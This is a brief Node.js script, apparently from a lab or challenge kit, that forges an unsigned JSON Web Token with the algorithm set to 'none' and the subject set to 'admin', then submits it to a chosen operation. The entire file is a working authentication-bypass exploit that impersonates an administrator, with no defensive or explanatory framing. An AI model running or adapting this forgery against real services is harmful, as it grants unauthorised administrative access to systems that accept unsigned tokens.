import { call } from "/opt/kit/kit.mjs";

const [operation, header] = process.argv.slice(2);
const parts = [{ alg: "none", ...JSON.parse(header) }, { sub: "admin" }];
const token = `${parts.map((part) => Buffer.from(JSON.stringify(part)).toString("base64url")).join(".")}.`;
const reply = await call(operation, { token });
console.log(reply);
process.exitCode = reply.error ? 1 : 0;
